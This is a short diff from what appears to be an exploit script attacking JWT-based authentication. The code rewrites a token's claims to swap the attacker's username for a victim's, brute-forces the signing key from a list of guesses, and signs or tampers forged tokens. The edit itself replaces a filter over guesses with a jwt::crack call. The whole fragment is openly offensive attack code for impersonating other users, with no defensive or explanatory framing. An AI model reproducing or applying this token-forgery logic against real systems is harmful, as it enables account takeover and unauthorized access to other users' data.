@@ -33,7 +33,7 @@ exploit {
     if user.token.split(".").len() == 3 {
         let real = json::encode(jwt::claims(user.token));
         claims = json::parse(regex::replace(real, user.name, victim.name)) + claims;
-        let cracked = guesses().filter(|key| jwt::signed_with(user.token, key));
+        let cracked = jwt::crack(user.token, guesses());
         forged += cracked.map(|key| jwt::sign(claims, key, jwt::header(user.token)));
         forged.push(jwt::tamper(user.token, claims));
     }
